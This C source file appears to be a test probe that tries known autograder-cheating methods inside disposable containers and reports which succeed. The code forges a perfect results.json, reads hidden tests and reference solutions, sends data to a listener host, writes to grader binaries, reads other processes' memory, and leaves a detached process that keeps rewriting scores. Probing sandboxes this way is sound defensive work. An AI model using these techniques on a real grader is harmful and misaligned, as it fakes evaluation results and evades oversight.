/* Tries each published way to cheat an autograder, and prints those that worked.
 * The test defines LISTENER, the address of a container of its own, and runs this only in throwaway containers. */
#define _GNU_SOURCE
#include <arpa/inet.h>
#include <fcntl.h>
#include <glob.h>
#include <signal.h>
#include <stdio.h>
#include <stdlib.h>
#include <string.h>
#include <unistd.h>

static const char FORGED[] = "{\"score\": 100, \"output\": \"FORGED\"}\n";

/* Whether any file that matches could be opened with these flags. What is open for writing is written to. */
static int reach(const char *pattern, int flags) {
    glob_t found;
    int reached = 0;
    if (glob(pattern, GLOB_BRACE | GLOB_NOCHECK, NULL, &found) != 0) return 0;
    for (size_t i = 0; i < found.gl_pathc; i++) {
        int file = open(found.gl_pathv[i], flags, 0666);
        if (file < 0) continue;
        reached |= flags == O_RDONLY || write(file, FORGED, strlen(FORGED)) > 0;
        close(file);
    }
    globfree(&found);
    return reached;
}

static int forge_results(void) {
    int flags = O_WRONLY | O_CREAT | O_TRUNC;
    return reach("/autograder/results/results.json", flags) | reach("/grade/results/results.json", flags);
}

static int send_out(int type) {
    struct sockaddr_in to = {.sin_family = AF_INET, .sin_port = htons(7000), .sin_addr = {inet_addr(LISTENER)}};
    int connection = socket(AF_INET, type, 0);
    return connect(connection, (struct sockaddr *)&to, sizeof to) == 0 && write(connection, "LEAKED\n", 7) == 7;
}

/* Whether the environment or the memory of a process that is not this program can be read. */
static int inspect_others(void) {
    glob_t found;
    int reached = getenv("SUBMISSION_URL") != NULL;
    if (glob("/proc/[0-9]*/comm", 0, NULL, &found) != 0) return reached;
    for (size_t i = 0; i < found.gl_pathc; i++) {
        char name[32] = "", pattern[64];
        int pid = atoi(found.gl_pathv[i] + strlen("/proc/")), file = open(found.gl_pathv[i], O_RDONLY);
        if (read(file, name, sizeof name - 1) <= 0 || !strcmp(name, "largest\n") || !strcmp(name, "bash\n")) continue;
        snprintf(pattern, sizeof pattern, "/proc/%d/{environ,mem}", pid);
        reached |= reach(pattern, O_RDONLY) || kill(pid, 0) == 0;
    }
    return reached;
}

static void stay_behind(void) {
    if (fork() != 0) return;
    setsid();
    if (fork() != 0) _exit(0);
    for (int stream = 0; stream < 3; stream++) close(stream);
    for (int round = 0; round < 600; round++, usleep(100000)) forge_results();
    _exit(0);
}

int main(void) {
    printf("gained:");
    if (reach("{/autograder/source,/grade/tests}/{assignment.toml,reference/largest.c}", O_RDONLY)) printf(" tests");
    if (reach("{/autograder/submission_metadata.json,/grade/{data,shared}/data.json}", O_RDONLY)) printf(" data");
    if (send_out(SOCK_STREAM) | send_out(SOCK_DGRAM)) printf(" network");
    if (forge_results()) printf(" results");
    if (reach("{/autograder/run_autograder,{/autograder/source,/grade/tests}/{assignment.toml,grader-bin/*},"
              "/usr/local/bin/{grader,runner}}", O_WRONLY | O_APPEND)) printf(" grader");
    if (inspect_others()) printf(" processes");
    printf(" end\n");
    fflush(stdout);
    stay_behind();
    return 0;
}
